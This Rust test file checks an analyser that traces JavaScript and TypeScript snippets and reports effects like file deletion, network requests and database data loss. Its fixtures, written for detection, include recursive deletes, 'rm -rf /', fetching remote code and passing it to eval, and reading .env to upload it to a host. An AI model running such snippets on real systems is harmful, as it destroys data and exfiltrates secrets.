use super::{Language, Recorder, Script, check, evaluate};

pub const FOLLOWED: &[(&str, &str)] = &[
    ("const { rmSync: r } = require('fs'); r('a')", "delete a"),
    ("import { rm } from 'node:fs/promises'; await rm('a', { recursive: true })", "delete -r a"),
    (
        "import f, * as g from 'fs'; f.promises.unlink('a'); g.default.rmSync('b')",
        "delete a; delete b",
    ),
    ("import('fs').then(({ rmSync }) => rmSync('a'))", "delete a"),
    ("import { rimraf } from 'rimraf'; rimraf.sync('a')", "delete -r a"),
    ("import { $, execa } from 'execa'; await execa('rm', ['a'])", "run rm,a"),
    ("fs['rm' + 'Sync'](`${os.homedir()}/a`)", "delete /home/me/a"),
    ("require('./helper').wipe('a')", "delete a"),
    ("import { wipe } from './helper.js'; wipe('a')", "delete a"),
    ("main(); function main() { fs.rmSync('a') }", "delete a"),
    ("const p = 'a'; { const p = 'b' } fs.rmSync(p)", "delete a"),
    (
        "const d = ['a', 'b']; for (let i = 0; i < d.length; i++) fs.rmSync(d[i])",
        "delete a; delete b",
    ),
    (
        "fs.readdirSync('.').filter(f => /\\.log$/.test(f)).forEach(f => fs.rmSync(f))",
        "delete b.log",
    ),
    (
        "function rm(p) { if (fs.statSync(p).isDirectory()) for (const f of fs.readdirSync(p)) rm(p + '/' + \
            f); else fs.rmSync(p) } rm('src')",
        "delete src/x.py; delete src/y.pyc",
    ),
    (
        "function f({ dry, dir = 'a' } = {}) { if (!dry) fs.rmSync(dir) } f({ dry: true }); f()",
        "delete a",
    ),
    (
        "switch ('b') { case 'a': fs.rmSync('a'); case 'b': case 'c': fs.rmSync('c'); break; default: fs.rmSync('d') }",
        "delete c",
    ),
    (
        "class A { #p = 'a'; go() { fs.rmSync(this.#p) } }; class B extends A {}; new B().go()",
        "delete a",
    ),
    ("x() && fs.rmSync('a'); false && fs.rmSync('b')", "delete a"),
    ("fs.rmSync(process.env.NONE ?? 'a')", "delete a"),
    ("console.log(await ask({ apiKey: process.env.TOKEN }))", "print ?"),
    ("const p: string = 'a'; fs.rmSync(p as string)", "delete a"),
    (
        "let t = ''; https.get('u', r => r.on('data', d => t += d).on('end', () => eval(t)))",
        "GET u; admit <net>?",
    ),
    (
        "const r = https.request({ host: 'h', method: 'PUT' }); r.end(fs.readFileSync('.env'))",
        "PUT https://h; read .env; PUT https://h <secret>",
    ),
    (
        "await prisma.user.deleteMany(); await prisma.user.deleteMany({ where: { id: 1 } })",
        "DataLoss",
    ),
    ("\nlet = = 1", "Code: JavaScript code with a syntax error on line 2: Unexpected token"),
];

#[test]
fn calls_are_followed() {
    check(Language::JavaScript, FOLLOWED);
}

#[test]
fn typescript_is_followed() {
    check(
        Language::TypeScript,
        &[
            ("import fs = require('fs'); enum E { A }; fs.rmSync(<string>'a'!)", "delete a"),
            (
                "class A { constructor(private p: string) {} go<T>() { fs.rmSync(this.p) } } new A('a').go()",
                "delete a",
            ),
        ],
    );
}

#[test]
fn look_alikes_are_silent() {
    let sources = [
        "const m = new Map(); m.delete('a'); cache.delete('a'); node.remove(); set.clear()",
        "const bad = ['rm -rf /', `fs.rmSync('/')`]; /rm/.exec(bad[0])",
        "const fs = { rmSync() {} }; fs.rmSync('/')",
        "module.exports = () => fs.rmSync('/')",
        "app.delete('/a', request => fs.rmSync(request.params.name))",
    ];
    check(Language::JavaScript, &sources.map(|source| (source, "")));
}

#[test]
fn a_file_knows_its_place_and_its_result_can_be_printed() {
    let script = Script {
        language: Language::JavaScript,
        source: "path.join(__dirname, process.argv[2])",
        file: Some("/p/src/a.js"),
        args: &["b".to_owned()],
        prints_result: true,
    };
    let mut world = Recorder::default();
    evaluate(&script, &mut world);
    assert_eq!(world.events, ["print /p/src/b"]);
}
